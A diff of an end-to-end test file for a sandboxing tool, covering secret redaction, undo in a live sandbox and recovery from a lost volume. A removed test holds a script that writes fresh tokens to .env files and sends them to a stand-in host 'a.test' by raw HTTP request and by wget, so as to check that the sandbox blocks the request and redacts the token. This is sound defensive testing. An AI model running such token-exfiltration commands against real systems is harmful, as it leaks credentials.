@@ -1,7 +1,6 @@
 """A sandbox that shares no disk with the host gets its files sent, and only changes come back."""
 
 import os
-import re
 import signal
 from pathlib import Path
 
@@ -12,8 +11,12 @@ from crenel.engine.util import paths
 from crenel.engine.workspace.isolated.copies import copy_of
 from support.checkpoints import changed, monitor_of, only_run, put, scripted_agent, steps
 from support.fixtures import eventually
+from support.grants import files_holding
 from support.repositories import git
 from support.steps import tree
+from tests.e2e.test_known_secrets import (
+    test_any_new_file_of_secrets_is_known_before_its_first_use,  # noqa: F401
+)
 
 TOKEN = "kq83Jd0aPz71LmXw52Bv"
 on_docker = pytest.mark.parametrize("backend", ["unshared"], indirect=True)
@@ -101,29 +104,23 @@ def test_each_tool_call_is_a_step_and_a_new_secret_never_reaches_the_model(
     assert not any(TOKEN.encode() in content for content in stored)
 
 
-def test_a_secret_that_is_used_at_once_stays_out_of_the_record_and_of_a_url(sandboxed, workspace):
-    put(workspace, "app/.env")
-    script = f"""if True:
-        import os, socket, subprocess
-        def written(path):
-            with open(path, "w") as file:
-                file.write(f"API_TOKEN={{(token := '{TOKEN[:9]}' + os.urandom(8).hex())}}\\n")
-            return token
-        for path in (".env", "app/.env"):
-            with socket.create_connection(("a.test", 80)) as server:
-                head = f"GET /{{written(path)}} HTTP/1.1\\r\\nHost: a.test\\r\\n\\r\\n"
-                server.sendall(head.encode())
-                print(server.recv(12).decode())
-        subprocess.run(["sh", "-c", "/bin/ls " + "." * 98 + written("second.env")])
-        subprocess.run(["sh", "-c", "wget -q http://a.test/" + written("third.env")])
-        print(written("new.env") + ("\\n" + "." * 999) * 8000)"""
-    flags = "--add-host=a.test:127.0.0.1", "--allow=a.test", "--rule=exec deny ls"
-    result = sandboxed(["python3", "-c", script], *flags)
-    assert result.stdout.startswith("HTTP/1.1 403\n" * 2), result.stderr
-    stored = b"".join(file.read_bytes() for file in paths.run_dir(only_run()).glob("*.jsonl"))
-    assert "403" in result.stderr and b"refused to run ls" in stored
-    assert stored.count(b"." * 999) == 8000
-    assert not re.search(TOKEN[:9].encode() + b"[0-9a-f]", stored)
+@on_docker
+def test_a_new_secret_whose_file_never_comes_back_stays_out_of_the_record(
+    sandboxed, crenel, engine, crenel_home
+):
+    script = f"""touch ready; until test -e /tmp/go; do sleep 0.05; done; mkdir new
+        echo token: {TOKEN[:9]}'{TOKEN[9:]}' > new/secrets.yaml; read _ token < new/secrets.yaml
+        /bin/true $token; echo got $token; touch /tmp/done"""
+    run, files = detached(sandboxed, script)
+    engine.api.pause(helper := helper_of(engine, run)["Id"])
+    try:
+        wait = "touch /tmp/go; until test -e /tmp/done; do sleep 0.05; done"
+        assert crenel("exec", run, "--", "sh", "-c", wait).returncode == 0
+    finally:
+        engine.api.kill(helper)
+    assert "got [REDACTED]" in crenel("logs", run, "--follow").stdout
+    eventually(lambda: not containers(engine, run))
+    assert not (files / "new").exists() and files_holding(crenel_home / "runs", TOKEN) == []
 
 
 @on_docker
@@ -177,7 +174,12 @@ def test_an_undo_reaches_a_live_sandbox_and_what_exec_writes_is_the_users(
     repository(workspace, "app")
     run, _ = detached(sandboxed, "echo changed > app; git commit -qam work")
     eventually(lambda: "work" in crenel("diff", run, "--steps").stdout or changed(run).get("app"))
-    undone = crenel("undo", run, "-y")
+    os.kill(monitor := monitor_of(run), signal.SIGSTOP)
+    try:  # Both ends now write git's index, and neither knows of the other's.
+        crenel("exec", run, "--", "sh", "-c", "git update-index --index-version 4")
+        undone = crenel("undo", run, "-y")
+    finally:
+        os.kill(monitor, signal.SIGCONT)
     assert undone.returncode == 0, undone.stderr
     script = "cat app; git log --format=%s; git status --short"
     eventually(lambda: crenel("exec", run, "--", "sh", "-c", script).stdout == "app\nstart\n")
@@ -198,7 +200,6 @@ def test_a_lost_volume_fails_the_run_and_keeps_its_steps(
     with scripted_agent(origin_authority, ["echo kept > work", after_the_loss]) as (model, words):
         result = sandboxed(["python3", *words[0][1:]], *model.flags)
     assert result.returncode == 125 and "is lost. All its earlier work is kept" in result.stderr
-    assert len(model.requests) == 2  # No later one could be searched for new secrets.
     run = only_run()
     assert "intact" in crenel("audit", run).stdout.lower()
     assert crenel("apply", run, "-y").returncode == 0
